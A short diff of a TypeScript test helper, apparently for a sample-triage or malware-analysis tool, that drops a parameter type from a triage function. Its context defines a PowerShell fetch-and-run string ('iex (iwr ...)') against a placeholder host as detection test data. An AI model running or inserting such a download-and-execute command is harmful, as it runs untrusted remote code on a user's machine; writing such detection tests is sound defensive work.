@@ -6,7 +6,7 @@ export const FETCH_AND_RUN = "iex (iwr 'https://files.invalid/marker.txt')";
 
 export const NOTE = { name: 'note.txt', bytes: Buffer.from('An inert marker') };
 
-export async function triage(name: string, content: Buffer | string) {
+export async function triage(name: string, content) {
   const files = await analyseSample({ name, bytes: Buffer.from(content) });
   const detail = (id: string) => files.flatMap((file) => file.details).find((one) => one.id === id);
   return {
